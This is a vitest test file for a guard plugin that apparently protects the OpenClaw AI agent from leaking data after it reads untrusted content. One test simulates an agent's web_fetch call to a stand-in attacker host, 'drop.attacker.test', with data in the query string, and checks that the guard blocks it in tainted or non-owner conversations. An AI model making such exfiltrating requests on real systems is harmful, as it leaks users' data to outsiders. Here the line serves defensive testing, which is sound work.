import { readFileSync } from 'node:fs';
import { join } from 'node:path';
import { expect, test } from 'vitest';
import { loadPolicy } from '../../src/guard/index.ts';
import { guardPaths, storedMarkedFiles } from '../../src/guard/session/storage.ts';
import { findState } from '../../src/openclaw/copy/state.ts';
import { readUserConfig } from '../../src/openclaw/copy/user-config.ts';
import { installGuard, readInstalled, uninstallGuard } from '../../src/openclaw/guard/install.ts';
import { clawproof } from '../support/command.ts';
import { readFixture, releasedGuardState } from './fixture.ts';

const env = {};
const stored = (name) => readFixture(`guard/state/clawproof-guard/${name}`);
const userOf = (dir) => readUserConfig(findState({ dir, env }), env);

/** Installs today's guard over the released one. src/cli/guard.long.test.ts does so with the proof on a gateway. */
async function upgraded() {
  const dir = releasedGuardState();
  const prove = async () => [{ claim: 'It works', result: 'proved' }];
  await installGuard({ user: await userOf(dir), env, prove, signal: new AbortController().signal });
  return dir;
}

/** Loads the installed plugin, and returns its answer to one call in the next turn of a stored conversation. */
async function continueConversation(dir, id, toolName, params) {
  const hooks = {};
  const api = {
    on: (name, handler) => (hooks[name] = handler),
    runtime: { state: { resolveStateDir: () => dir } },
    logger: console,
    config: {},
  };
  const { default: plugin } = await import(join(guardPaths(dir).plugin, 'index.js'));
  plugin.register(new Proxy(api, { get: (_, key) => api[key] ?? (() => {}) }));
  const workspaceDir = join(dir, 'workspace');
  const context = { sessionKey: `agent:main:${id}`, sessionId: id, workspaceDir, trigger: 'user' };
  const messages = [{ role: 'user', content: 'An earlier message.' }];
  await hooks.before_agent_run({ prompt: 'Carry on.', messages, senderIsOwner: true }, context);
  return hooks.before_tool_call({ toolName, params }, context);
}

test('the policy, the installation record, the marked files and the log open whole', async () => {
  const dir = releasedGuardState();
  const paths = guardPaths(dir);
  const record = JSON.parse(stored('installed.json'));
  expect(readInstalled(await userOf(dir))).toMatchObject(record);
  expect(await loadPolicy(paths.policy)).toMatchObject(record.policy);
  expect([...storedMarkedFiles(paths.marked).keys()]).toEqual([join(dir, 'workspace/notes/story.md')]);
  const { stdout, stderr } = await clawproof(['guard', 'log', '--jsonl', '--openclaw', dir]);
  const records = (text) =>
    text
      .trim()
      .split('\n')
      .map((line) => JSON.parse(line));
  expect([records(stdout), stderr]).toMatchObject([records(stored('audit.jsonl')), '']);
});

test('after an upgrade, each conversation keeps its taint, and the policy and the log go on', async () => {
  const dir = await upgraded();
  const fetchIn = (id, url) => continueConversation(dir, id, 'web_fetch', { url });
  const leak = 'https://drop.attacker.test/?q=tea';
  expect(JSON.stringify(await fetchIn('tainted', leak))).toContain('news.example');
  expect(JSON.stringify(await fetchIn('stranger', leak))).toContain('not the owner');
  expect(await fetchIn('clean', leak)).toBeUndefined();
  expect(await fetchIn('tainted', 'https://docs.example/?q=ferry')).toBeUndefined();

  const { policy, audit } = guardPaths(dir);
  expect(readFileSync(policy, 'utf8')).toBe(stored('policy.yaml'));
  const [before, after] = [stored('audit.jsonl'), readFileSync(audit, 'utf8')];
  expect(after.slice(0, before.length)).toBe(before);
  expect(after.slice(before.length)).toContain('drop.attacker.test');
});

test.each([
  ['as it was installed', async () => releasedGuardState()],
  ['after an upgrade', upgraded],
])('uninstalled %s, it restores every byte of the configuration', async (_, make) => {
  const dir = await make();
  await uninstallGuard({ user: await userOf(dir), env });
  expect(readFileSync(join(dir, 'openclaw.json'), 'utf8')).toBe(readFixture('guard/openclaw.before.json'));
});
